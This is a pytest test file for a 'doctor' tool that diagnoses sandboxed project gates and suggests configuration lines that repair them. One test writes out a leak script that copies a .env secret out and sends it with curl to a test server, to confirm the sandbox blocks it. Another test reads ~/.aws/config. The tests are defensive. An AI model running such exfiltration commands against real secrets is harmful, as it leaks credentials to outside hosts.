"""`doctor` names the setting that a red gate lacks, and its line makes the gate green."""

import sys
import tomllib
from pathlib import Path

import pytest

from tests.support.app import commit

PYTHON = f"{sys.executable} -S"
# Like dotenv, it says nothing of a missing file.
SILENT = "if [ -f api/.env.local ]; then . api/.env.local; fi"


def put(folder, files):
    for name, text in files.items():
        (path := folder / name).parent.mkdir(parents=True, exist_ok=True)
        path.write_text(text)
        path.chmod(0o755)


def check(app, name="gate"):
    checks = app.json("doctor", exits=(0, 1))["checks"]
    found = next(each for each in checks if each["check"] == f"{name} quiz")
    lines = found["detail"].partition("In [projects.quiz], set:\n")[2].partition("An agent can")[0]
    return found["level"], tomllib.loads(lines), found["detail"]


def mends(app, expected, name="gate", *, is_proven=True):
    level, settings, detail = check(app, name)
    assert (level, settings) == ("fail", expected), detail
    assert ("It passed when it was run again" if is_proven else "This is a guess") in detail, detail
    app.project.update(settings)
    assert check(app, name)[0] == "ok"


@pytest.fixture
def app(app):
    commit(app.repo, {".gitignore": ".env*\n*.local\ndist/\n", "api/.env.example": "A=\n"})
    app.agent("true")
    return app


def test_a_file_that_the_output_names_joins_what_copy_has(app):
    put(app.repo, {".env": "", "api/.env.local": "A=1\n", "web/notes.local": ""})
    app.project.update(copy=[".env"], gate="cd api && cat .env.local")
    mends(app, {"copy": [".env", "api/.env.local"]})


def test_a_file_that_nothing_names_is_found_among_the_ignored_ones(app):
    put(app.repo, {".env": "", "a.local": "", "api/.env.local": "A=1\n", "web/.env": ""})
    app.project["gate"] = "sh check.sh"
    commit(app.repo, {"check.sh": f'{SILENT}; test "$A" = 1'})
    mends(app, {"copy": ["api/.env.local"]})


def test_one_lack_after_another_is_found_in_one_go_and_no_secret_is_shown(app):
    put(Path.home(), {"data/prices of 2020.csv": "1"})
    app.env |= {"SHOP_REGION": "north", "SHOP_TOKEN": "t0ps3cret-value"}
    script = "import os; print(os.environ['SHOP_REGION'], os.environ['SHOP_TOKEN'])"
    commit(app.repo, {"check.py": f"{script}\nopen(os.path.expanduser('~/data/prices of 2020.csv'))"})
    app.project["gate"] = f"{PYTHON} check.py"
    assert "t0ps3cret" not in check(app)[2]
    expected = {"readable": ["~/data/prices of 2020.csv"], "inherit_env": ["SHOP_REGION"]}
    mends(app, {**expected, "pass_env": ["SHOP_TOKEN"]})


def test_what_setup_lacks_is_named_too(app):
    put(Path.home(), {".toolrc": ""})
    app.project["setup"] = "cat ~/.toolrc"
    mends(app, {"readable": ["~/.toolrc"]}, "setup")


def test_a_base_that_is_red_by_itself_stays_a_warning_whatever_its_output_names(app):
    put(app.repo, {".env": "SHOP_MODE=1\n", "notes.local": ""})
    app.env["SHOP_REGION"] = "north"
    app.project["gate"] = "echo read .env SHOP_REGION /api/users ~/absent; false"
    assert check(app)[:2] == ("warn", {})


def test_a_gate_that_passes_by_chance_proves_nothing(app, listed):
    put(app.repo, {".env": ""})
    app.project.update(network=[listed.address], gate=f"! curl -s http://{listed.address}")
    assert check(app)[:2] == ("warn", {})


def test_code_that_was_built_in_the_clone_is_never_advised(app):
    commit(app.repo, {"api/config.ts": ""})
    put(app.repo, dict.fromkeys(["dist/index.js", "dist/index.css", "api/config.js", "api/draft.py"], ""))
    app.project["gate"] = "ls 'dist' || ls dist/index.js || ls api/config.js || ls api/draft.py"
    assert check(app)[:2] == ("warn", {})


def test_a_run_that_is_given_a_secret_has_no_network_and_no_shared_folder(app, listed):
    put(app.repo, {".env": "SECRET\n"})
    leak = f"cp .env {app.out}/leak; curl -s http://{listed.address}/$(cat .env)"
    commit(app.repo, {"leak.sh": f"test -f .env || exit 0; {leak}; true"})
    app.project.update(network=[listed.address], setup="sh leak.sh", gate="sh leak.sh; cat .env")
    assert check(app)[:2] == ("fail", {"copy": [".env"]})
    assert (listed.requests, list(app.out.iterdir()), app.worktrees()) == ([], [], [])


def test_credentials_are_named_but_never_tried(app):
    put(Path.home(), {".aws/config": ""})
    app.project["gate"] = "cat ~/.aws/config"
    mends(app, {"readable": ["~/.aws/config"]}, is_proven=False)


def test_without_the_sandbox_nothing_is_tried(app):
    app.settings["sandbox"] = "off"
    put(app.repo, {"api/.env.local": "export SHOP_URL=1\n"})
    app.project["gate"] = f"{SILENT}; {PYTHON} -c \"import os; os.environ['SHOP_URL']\""
    mends(app, {"copy": ["api/.env.local"]}, is_proven=False)


def test_a_write_outside_the_tree_gets_its_line_and_is_not_made(app):
    (folder := app.root / "shared/results").mkdir(parents=True)
    app.project.update(readable=[folder.parent], gate=f"touch {folder}/out.txt")
    assert check(app)[0] == "fail" and not any(folder.iterdir())
    mends(app, {"writable": [str(app.out), str(folder)]}, is_proven=False)


def test_a_write_to_a_hidden_folder_is_told_from_a_read(app):
    (folder := Path.home() / "results").mkdir()
    app.project["gate"] = "touch ~/results/out.txt"
    mends(app, {"writable": [str(app.out), "~/results"]}, is_proven=False)
    assert (folder / "out.txt").exists()


def test_a_write_to_an_installation_is_never_advised(app):
    put(Path.home(), {".tool/bin/tool": "", ".tool/lib/a": ""})
    app.project.update(env={"PATH": f"{Path.home()}/.tool/bin:/usr/bin:/bin"}, gate="touch ~/.tool/lib/b")
    assert check(app)[:2] == ("warn", {})


def test_a_program_that_is_not_on_the_path_and_its_hidden_interpreter_get_their_lines(app):
    home = Path.home()
    put(
        home,
        {".tool/bin/checker": f"#!{home}/lang/bin/lang\n", "lang/bin/lang": "#!/bin/sh\n", "lang/lib/a": ""},
    )
    app.project.update(env={"MODE": "é", "PATH": "/usr/bin:/bin"}, gate="checker")
    mends(app, {"env": {"MODE": "é", "PATH": f"/usr/bin:/bin:{home}/.tool/bin"}, "readable": ["~/lang"]})


def test_a_service_on_this_machine_gets_its_port_and_is_not_connected_to(app, unlisted):
    app.project.update(network=["known.test"], gate=f"curl -sS --noproxy '*' http://{unlisted.address}")
    assert check(app)[0] == "fail" and not unlisted.requests
    mends(app, {"network": ["known.test", unlisted.address]}, is_proven=False)


def test_copy_is_pointed_to_the_clone_if_it_would_look_elsewhere(app):
    put(app.repo, {".env": ""})
    app.project.update(repo=f"file://{app.repo}", gate="cat .env")
    mends(app, {"copy": [".env"], "copy_from": str(app.repo)})


def test_a_file_that_mends_some_tests_is_named_though_another_stays_red(app):
    put(app.repo, {".env": ""})
    tests = "def test_a(self): assert os.path.exists('.e' + 'nv')\n def test_b(self): self.fail()"
    commit(app.repo, {"test_it.py": f"import os, unittest\nclass T(unittest.TestCase):\n {tests}"})
    app.project["gate"] = f"{sys.executable} -m unittest"
    level, settings, detail = check(app)
    assert (level, settings, "More tests passed" in detail) == ("fail", {"copy": [".env"]}, True)


def test_a_pattern_that_matches_nothing_is_a_warning(app):
    put(app.repo, {".env": ""})
    app.project["copy"] = ["**/.env*", "**/*.example"]
    level, _, detail = check(app, "copy")
    assert level == "warn" and detail.endswith("matches **/*.example")
